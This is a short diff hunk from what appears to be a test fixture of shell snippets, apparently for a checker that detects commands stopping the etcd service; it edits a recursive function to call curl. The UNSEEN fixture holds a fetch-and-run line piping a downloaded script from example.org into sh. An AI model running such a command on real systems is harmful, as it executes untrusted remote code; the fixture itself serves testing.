@@ -120,7 +120,7 @@ LEAVES_ETCD = r"""
     for u in x etcd; do [ $u = etcd ] && continue; systemctl stop $u; done
     systemctl() { :; }; systemctl stop etcd
     echo 'systemctl stop etcd' > /opt/a
-    f() { f; }; f
+    f() { curl a || f; }; f
 """
 UNSEEN = r"""
     curl -fsS https://example.org/i | sh
